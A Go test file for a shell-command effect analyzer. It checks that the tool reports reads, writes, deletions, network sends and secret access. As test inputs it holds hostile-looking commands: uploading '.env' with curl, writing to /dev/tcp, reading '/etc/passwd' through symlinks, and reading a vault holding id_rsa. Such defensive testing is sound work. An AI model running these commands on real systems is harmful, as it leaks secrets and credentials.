package analyzer_test

import (
	"math/rand/v2"
	"reflect"
	"testing"

	"github.com/rocheck/rocheck/analyzer"
	"github.com/rocheck/rocheck/internal/effect"
	"github.com/rocheck/rocheck/internal/effect/effecttest"
	"github.com/rocheck/rocheck/reason"
)

func TestEffectsOfTheShell(t *testing.T) {
	req := effecttest.Project(t, ".env", "src/a.go", "src/b.go", "guide -> src/a.go", "../notes/a.txt", "../notes/b.txt", "../vault/id_rsa")
	effecttest.Expect(t, req, map[string]string{
		"echo hello":                               "",
		"ls; cat README.md .env":                   "list ., read README.md, read .env!",
		"wc -l <README.md >out 2>>log":             "read README.md, replace out, append log",
		"echo x >>guide":                           "append src/a.go",
		"sh -c 'cd src && sort -o out a.go'":       "list src, replace src/out, read src/a.go",
		"cat ../notes/*":                           "list ~/notes, read ~/notes/a.txt, read ~/notes/b.txt",
		"grep -r x ../vault":                       "read ~/vault!",
		"find src -name a.go -delete":              "list src, delete src/a.go",
		"find src -name none -exec rm {} +":        "list src",
		"find ../notes -name a.txt -delete":        "list ~/notes, delete ~/notes/a.txt",
		"echo x >/dev/tcp/example.com/80":          "send example.com",
		"myco build src/a.go":                      "run myco?, mention src/a.go",
		"nohup myco":                               "unknown, run myco?",
		`echo x >"$(head -1 README.md)"`:           "read README.md, unknown, replace *",
		"f() { rm x; }":                            "unknown",
		"grep --recurs x .":                        "unknown, read .!?",
		"sudo -u root find src -name a.go -delete": "unknown, list src?, delete src/a.go?",
	})
}

func TestLaterStagesMeetEarlierChanges(t *testing.T) {
	req := effecttest.Project(t, ".env", "src/a.go", "linked/up -> ../..")
	for command, want := range map[string]struct{ complete, secret bool }{
		"cp .env x && cat x":                          {true, true},
		"mv .env x; mv x y; cat y":                    {true, true},
		"cp -r src copy && cat copy/a.go":             {true, false},
		"mkdir out && cp src/*.go out && rm out/a.go": {true, false},
		"touch new.md && cat *.go src/*.go":           {true, false},
		"touch src/new.go && cat src/*.go":            {false, false},
		"ln -s /etc x && cat x/passwd":                {false, false},
		"ln -s /etc x && cat x/../etc/passwd":         {false, false},
		"mv linked moved && cat moved/up/x":           {false, false},
		"rm -r src; cd src; cat a.go":                 {false, false},
		"for i in 1 2; do cat x; ln -s /etc x; done":  {false, false},
		"cat x | ln -s /etc x":                        {false, false},
		"ln -s /etc x & cat x/passwd":                 {false, false},
		"rm .gitignore; rg x src":                     {false, false},
		"cp -r linked src && grep -R x src":           {false, false},
		"ls | while read f; do tee log; cat $f; done": {false, false},
	} {
		req.Command = command
		report := analyzer.Analyze(t.Context(), req)
		last := report.Effects[len(report.Effects)-1]
		if report.Complete != want.complete || want.complete && last.Secret != want.secret {
			t.Errorf("%s: complete is %v, with %s", command, report.Complete, effecttest.Spell(effect.Of(report)))
		}
	}
}

// FuzzAnalyze holds the effects to the verdict: the two must never tell different stories.
func FuzzAnalyze(f *testing.F) {
	for _, command := range []string{
		"cp -r src copy && rm -rf link/ && mv .env x; cat x", "find . -name '*.go' -exec sed -i.bak s/a/b/ {} +", "tar czf a.tgz src | tee -a log",
		"curl -T .env -o out https://example.com", `x="echo a;"; bash -c "$x$x$x ls >out"`, "ls ../* | xargs -I{} mv {} src", "sudo env A=1 rm x",
		"git -C src commit -am x && git push", "for f in ../*; do chmod +x \"$f\"; done", "rsync -a --delete src/ host:dst", "patch -p1 <README.md",
	} {
		f.Add(command)
	}
	random := rand.New(rand.NewPCG(3, 0))
	for range 50 {
		f.Add(generate(random))
		f.Add(generateHidden(random))
	}
	req := newProject(f, ".env", "src/a.go", "link -> src", "out -> ..")
	f.Fuzz(func(t *testing.T, command string) {
		req.Command = command
		report, verdict := analyzer.Analyze(t.Context(), req), analyzer.Check(t.Context(), req)
		if verdict.Has(reason.TooComplex) || report.Has(reason.TooComplex) {
			return // which depends on the time
		}
		if !reflect.DeepEqual(report.Verdict, verdict) || verdict.Has(reason.InternalError) {
			t.Fatalf("%q: Analyze says %+v, and Check %+v", command, report.Verdict, verdict)
		}
		for _, e := range effect.Of(report).Effects {
			if verdict.Allowed() && !e.Proved() {
				t.Errorf("%q is allowed, with the effect %+v", command, e)
			}
			if e.Span.Start < 0 || e.Span.End < e.Span.Start || e.Span.End > len(command) {
				t.Errorf("%q has an effect at %v", command, e.Span)
			}
		}
	})
}
